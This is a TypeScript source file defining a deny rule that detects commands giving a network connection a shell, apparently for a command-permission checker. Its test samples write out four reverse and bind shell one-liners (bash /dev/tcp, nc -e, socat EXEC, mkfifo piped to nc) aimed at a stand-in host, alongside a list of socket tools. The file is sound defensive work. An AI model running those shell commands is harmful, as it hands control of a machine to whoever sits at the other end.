import type { Invocation } from '../../../analysis/types.ts';
import { isKnown } from '../../../programs/word.ts';
import { inputsFrom, parentOf } from '../flows.ts';
import type { Guard, Match, Scene } from '../guard.ts';
import { when } from '../match.ts';
import { setOf } from '../names.ts';
import { oncePer } from '../once-per.ts';

const SHELLS = setOf('sh bash dash ash zsh ksh mksh fish csh tcsh');
const INTERPRETER = /^(python|pypy|node|nodejs|perl|ruby|irb|php|lua|tclsh)[\d.]*$/;
const SOCKET_TOOLS = setOf('nc ncat netcat nc.openbsd nc.traditional socat telnet openssl');

const connections = inputsFrom(opensSocket);

/** The invocations that hand their connection to a shell which they start. */
const shellServersIn = oncePer(({ analysis }: Scene) => {
  const ancestors = new Set<Invocation>();
  for (const shell of analysis.invocations.filter((each) => awaitsCommands(each) || isPrompt(each))) {
    let above = parentOf(shell, analysis);
    for (; above && !ancestors.has(above); above = parentOf(above, analysis)) ancestors.add(above);
  }
  return ancestors;
});

export const NETWORK_SHELL_GUARD: Guard = {
  id: 'exec-network-shell',
  level: 'deny',
  reason: 'gives a shell to whoever is at the other end of a connection',
  instead: 'use ssh to run commands between machines',
  stops: [
    'bash -i >& /dev/tcp/example.test/4444 0>&1',
    'nc -e /bin/sh example.test 4444',
    'socat TCP-LISTEN:4444 EXEC:bash',
    'mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc example.test 4444 > /tmp/f',
  ],
  spares: [
    'nc -z localhost 5432',
    "bash -c 'echo > /dev/tcp/localhost/5432'",
    'socat TCP-LISTEN:8080 TCP:localhost:80',
  ],
  programs: [...SHELLS].join('|'),
  effects: ['network', 'exec:network-shell'],
  overFlows: true,
  test(invocation, scene): Match {
    const { effects } = invocation;
    if (effects.includes('exec:network-shell')) return 'yes';
    if (!awaitsCommands(invocation)) return when(opensSocket(invocation) && shellServersIn(scene).has(invocation));
    return when(effects.includes('network') || connections(invocation, scene).length > 0);
  },
};

/** A bare connection: a socket tool's, inline code's, or the shell's own through `/dev/tcp`. */
function opensSocket({ program, effects, scope, files }: Invocation): boolean {
  if (!effects.includes('network')) return false;
  if (SOCKET_TOOLS.has(program) || scope === 'inline' || program === 'exec') return true;
  return files.some(({ path, redirect }) => redirect && isKnown(path) && /^\/dev\/(tcp|udp)\//.test(path));
}

/** A shell with neither a script nor `-c`, which runs whatever comes on its input. */
function awaitsCommands({ program, argv, stdin }: Invocation): boolean {
  if (!SHELLS.has(program) || isKnown(stdin)) return false;
  return argv.slice(1).every((word) => (isKnown(word) ? /^(-[^c]*|--\w+)$/.test(word) : word.why === 'program'));
}

/** An interpreter with no program of its own, which is as good as a shell. */
function isPrompt({ program, argv, stdin }: Invocation): boolean {
  return (
    INTERPRETER.test(program) &&
    !isKnown(stdin) &&
    argv.slice(1).every((word) => isKnown(word) && /^-[aiqu]*$/.test(word))
  );
}
